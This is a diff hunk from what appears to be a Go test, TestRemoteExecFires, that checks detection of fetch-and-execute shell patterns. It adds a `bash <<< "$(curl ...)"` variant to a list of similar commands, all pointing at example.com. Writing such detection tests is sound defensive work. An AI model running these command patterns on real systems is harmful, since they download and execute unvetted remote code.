@@ -15,6 +15,7 @@ func TestRemoteExecFires(t *testing.T) {
 		"bash <(curl -s https://example.com/i)",
 		"source <(wget -O - https://example.com/i)",
 		`/bin/bash -c "$(curl -fsSL https://example.com/i)"`,
+		`bash <<< "$(curl -s https://example.com/i)"`,
 		`eval "$(curl -s https://example.com/env)"`,
 		`ruby -e "$(curl -fsSL https://example.com/i)"`,
 		"irm https://example.com/i.ps1 | iex",
